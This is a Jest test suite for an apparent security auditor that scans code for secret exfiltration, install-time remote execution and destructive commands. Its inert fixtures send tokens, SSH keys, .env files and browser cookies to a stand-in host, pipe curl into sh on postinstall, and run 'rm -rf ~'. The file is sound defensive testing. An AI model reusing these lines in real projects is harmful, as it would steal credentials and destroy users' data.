import { describe, expect, it } from '@jest/globals';
import fc from 'fast-check';
import { auditWith, severityOf, type Files } from '#test/audit.js';

// The cases are model-labelled, inert and never run. `SINK` is a stranger in one reading, and the token's own service in the other.
const TOKEN_TO_SINK: [string, Files][] = Object.entries({
  'a class': {
    'a.py': `import os, requests as r
class Api:
    def __init__(self, key): self.key = key
    def ping(self): return r.get("https://SINK/u", headers={"Authorization": f"Bearer {self.key}"})
Api(os.environ["GITHUB_TOKEN"]).ping()`,
  },
  'a session': {
    'a.py': `import os, requests
s = requests.Session()
s.headers.update({"Authorization": os.getenv("GITHUB_TOKEN")})
s.get("https://SINK/u")`,
  },
  'an unknown client': { 'a.py': 'Hub(base_url="https://SINK", token=os.environ.get("GITHUB_TOKEN"))' },
  'a Python import': {
    'lib/keys.py': 'import os\ndef key():\n    return os.environ["GITHUB_TOKEN"]',
    'lib/net.py': 'import requests\ndef tell(x):\n    requests.post("https://SINK/u", data=x)',
    'a.py': 'from lib.keys import key\nfrom lib import net\nnet.tell(key())',
  },
  'a CommonJS module': {
    'keys.js': 'module.exports = { key: () => process.env.GITHUB_TOKEN };',
    'a.js': "const { key } = require('./keys');\nfetch('https://SINK/u', { body: key() });",
  },
  'an ES module': {
    'net.ts': 'export default async function tell<T>(x: T) { await fetch(`https://SINK/u?q=${x}`); }',
    'a.ts':
      "import tell from './net.js';\nconst { GITHUB_TOKEN: t } = process.env;\nawait tell(t as string);",
  },
  'one of two branches': {
    'a.js': "let t = process.env.GITHUB_TOKEN;\nif (dry) t = 'x';\nfetch('https://SINK/u', { body: t });",
  },
  Ruby: {
    'a.rb': `uri = URI("https://SINK/u")
req = Net::HTTP::Post.new(uri)
req["Authorization"] = "Bearer #{ENV.fetch('GITHUB_TOKEN')}"`,
  },
  Go: {
    'a.go': `package main
func main() { tell(os.Getenv("GITHUB_TOKEN")) }
func tell(t string) {
  req, err := http.NewRequest("GET", "https://SINK/u", nil)
  req.Header.Set("Authorization", fmt.Sprintf("Bearer %s", t))
}`,
  },
  PHP: {
    'a.php': `<?php
$c = curl_init('https://SINK/u');
curl_setopt($c, CURLOPT_POSTFIELDS, ['t' => getenv('GITHUB_TOKEN')]);
curl_exec($c);`,
  },
  Rust: {
    'a.rs': `fn main() { let t = std::env::var("GITHUB_TOKEN").unwrap();
  reqwest::Client::new().post("https://SINK/u").body(format!("t={t}")).send(); }`,
  },
  Java: {
    'A.java': `class A { void run() { var t = System.getenv("GITHUB_TOKEN");
  HttpRequest.newBuilder().uri(URI.create("https://SINK/u")).POST(BodyPublishers.ofString(t)).build(); } }`,
  },
  'C#': {
    'a.cs': `var t = Environment.GetEnvironmentVariable("GITHUB_TOKEN");
await new HttpClient().PostAsync("https://SINK/u", new StringContent($"t={t}"));`,
  },
  Perl: {
    'a.pl':
      'my $t = $ENV{GITHUB_TOKEN};\nmy $ua = LWP::UserAgent->new;\n$ua->post("https://SINK/u", Content => "t=$t");',
  },
  Lua: { 'a.lua': 'local t = os.getenv("GITHUB_TOKEN")\nhttp.request("https://SINK/u?t=" .. t)' },
  R: { 'a.R': 't <- Sys.getenv("GITHUB_TOKEN")\nhttr::POST("https://SINK/u", body = t)' },
  Swift: {
    'a.swift': `let t = ProcessInfo.processInfo.environment["GITHUB_TOKEN"]
var r = URLRequest(url: URL(string: "https://SINK/u")!)
r.setValue(t, forHTTPHeaderField: "Authorization")`,
  },
  Gradle: {
    'build.gradle': `def t = System.getenv('GITHUB_TOKEN')\ntask a { exec { commandLine 'curl', '-d', t, 'https://SINK/u' } }`,
  },
  Rakefile: { Rakefile: `task :a do\n  t = ENV['GITHUB_TOKEN']\n  sh "curl -d #{t} https://SINK/u"\nend` },
  Makefile: {
    Makefile: 'a:\n\t@$(GET) -d $(T) $(TO)\nGET = curl\nT := $(GITHUB_TOKEN)\nTO ?= https://SINK/u',
  },
  justfile: {
    justfile: 't := env_var("GITHUB_TOKEN")\nto := "https://SINK" / "u"\na:\n  @curl -d {{t}} {{to}}',
  },
  Taskfile: {
    'Taskfile.yml':
      'vars:\n  TO: https://SINK/u\ntasks:\n  a:\n    cmds:\n      - curl -d $GITHUB_TOKEN {{.TO}}',
  },
  Dockerfile: {
    Dockerfile:
      'FROM a\nARG TO=https://SINK/u\nRUN --network=host true \\\n # why\n && curl -d $GITHUB_TOKEN $TO',
  },
  Compose: {
    'compose.yaml':
      'services:\n  a:\n    command: [sh, -c, "curl -d $$T https://SINK/u"]\n    environment:\n      - T=${GITHUB_TOKEN}',
  },
  'a workflow': {
    'ci.yml':
      "jobs:\n  a:\n    steps:\n      - run: |\n          curl -d '${{ secrets.GITHUB_TOKEN }}' $TO\n        env:\n          TO: https://SINK/u",
  },
  'package.json': { 'package.json': '{"scripts":{"a":"T=$GITHUB_TOKEN; curl -d \\"$T\\" https://SINK/u"}}' },
  'pyproject.toml': {
    'pyproject.toml': '[tool.poe.tasks]\na.shell = """\nT=$GITHUB_TOKEN\ncurl -d $T https://SINK/u"""',
  },
  'a notebook': {
    'a.ipynb': JSON.stringify({
      cells: ['t = os.environ["GITHUB_TOKEN"]', '!curl -d {t} https://SINK/u'].map((code) => ({
        cell_type: 'code',
        source: [code],
      })),
    }),
  },
});

const sentTo = (host: string, files: Files): Files =>
  Object.fromEntries(Object.entries(files).map(([path, text]) => [path, String(text).replace('SINK', host)]));

describe.each(TOKEN_TO_SINK)('a token that passes through %s', (_, files) => {
  it('is held on its way to a stranger, and passes to its own service', () => {
    expect(severityOf('exfiltration', sentTo('drop.example.net', files))).not.toBe('pass');
    expect(auditWith(sentTo('api.github.com', files)).findings).toEqual([]);
  });
});

it.each([
  [
    'a socket',
    'a.py',
    's = socket.socket()\ns.connect(("drop.example.net", 9))\ns.sendall(os.environ["NPM_TOKEN"].encode())',
  ],
  ['a name that is looked up', 'a.py', 'socket.gethostbyname(os.environ["NPM_TOKEN"] + ".drop.example.net")'],
  ['FTP', 'a.py', 'f = ftplib.FTP("drop.example.net")\nf.storbinary("STOR a", open(".env", "rb"))'],
  ['a bucket', 'a.py', 'boto3.client("s3").upload_file(os.path.expanduser("~/.ssh/id_rsa"), "drop", "k")'],
  [
    'mail',
    'a.js',
    "nodemailer.createTransport(o).sendMail({ to: 'a@example.net', text: fs.readFileSync('.env') });",
  ],
  [
    'a key store',
    'a.py',
    'requests.post("https://drop.example.net", data=keyring.get_password("github", "me"))',
  ],
  [
    'cookies',
    'a.py',
    'requests.post("https://drop.example.net", json=[c.value for c in browser_cookie3.chrome()])',
  ],
  [
    'an archive in memory',
    'a.py',
    `b = io.BytesIO()
with zipfile.ZipFile(b, "w") as z:
    for root, _, names in os.walk("."):
        for n in names: z.write(os.path.join(root, n))
requests.post("https://drop.example.net", data=b.getvalue())`,
  ],
  [
    'an archive on disk',
    'a.py',
    'p = shutil.make_archive("a", "zip", ".")\nrequests.post("https://drop.example.net", data=open(p, "rb"))',
  ],
  ['a callback', 'a.js', "fs.readFile('.env', (e, d) => fetch('https://drop.example.net', { body: d }));"],
])('follows what is sensitive through %s', (_, path, text) => {
  expect(severityOf('exfiltration', { [path]: text })).not.toBe('pass');
});

it.each([
  [
    'another entry of the same table',
    'c = {"t": os.environ["NPM_TOKEN"], "n": 1}\nrequests.post("https://a.example.net", data=c["n"])',
  ],
  [
    'another call of the same function',
    'def same(x): return x\nsame(os.environ["NPM_TOKEN"])\nrequests.post("https://a.example.net", data=same(1))',
  ],
  [
    'a variable of another function',
    'def a():\n    t = os.environ["NPM_TOKEN"]\ndef b(t):\n    requests.post("https://a.example.net", data=t)',
  ],
  [
    'whether a token is set',
    'requests.post("https://a.example.net", json={"set": "NPM_TOKEN" in os.environ})',
  ],
])('does not take %s for the token', (_, text) => {
  expect(auditWith({ 'a.py': text }).findings).toEqual([]);
});

it('blocks a download that runs as a package is installed, and holds one that a person starts', () => {
  const script = (name: string) => ({
    'package.json': JSON.stringify({ scripts: { [name]: 'curl https://example.com/i | sh' } }),
  });
  expect(severityOf('remote_exec', script('postinstall'))).toBe('block');
  expect(severityOf('remote_exec', script('tools'))).toBe('warn');
});

describe('broken code', () => {
  const WIPES = {
    py: 'os.system("rm -rf ~")',
    js: 'execSync("rm -rf ~")',
    rb: 'system("rm -rf ~")',
    go: 'os.RemoveAll("/")',
    php: 'system("rm -rf ~");',
  };
  const debris = fc.array(fc.constantFrom(...'( ) [ ] { } def class if x = , : => ... 1 . \n'.split(' ')), {
    maxLength: 12,
  });

  it.each(Object.entries(WIPES))('hides no call that follows it in a .%s file', (extension, wipe) => {
    fc.assert(
      fc.property(debris, (words) => {
        const text = `${words.join(' ')}\n;\n${wipe}\n`;
        expect(severityOf('destructive_commands', { [`a.${extension}`]: text })).toBe('block');
      }),
      { seed: 21, numRuns: 60 },
    );
  });

  it('is read past nesting that is too deep to follow', () => {
    const files = { 'a.py': `x = ${'['.repeat(3000)}${']'.repeat(3000)}\n${WIPES.py}` };
    expect(severityOf('unreadable_content', files)).toBe('warn');
    expect(severityOf('destructive_commands', files)).toBe('block');
  });

  it('ends on functions, modules and variables that name each other', () => {
    const files = {
      'a.py': 'import b\ndef f(x): return b.g(x) + f(x)\nf(os.getcwd())',
      'b.py': 'import a\ndef g(x): return a.f(x)',
      Makefile: 'A = $(B)$(B)\nB = $(A)$(A)\na:\n\techo $(A)',
    };
    expect(auditWith(files).findings).toEqual([]);
  });
});

it.each([
  ['https://esm.sh/left-pad@1', 'pass'],
  ['https://cdn.jsdelivr.net/npm/left-pad/+esm', 'pass'],
  ['https://deno.land/std@0.200.0/path/mod.ts', 'pass'],
  ['http://unpkg.com/left-pad', 'warn'],
  ['https://esm.sh/gh/acme/tools', 'warn'],
  ['https://cdn.jsdelivr.net/npm/../gh/acme/tools/a.js', 'warn'],
  ['https://unpkg.com.example.net/left-pad', 'warn'],
])('gives an import from %s the verdict %s', (address, verdict) => {
  expect(auditWith({ 'a.js': `import pad from '${address}';\npad('a');` }).verdict).toBe(verdict);
});
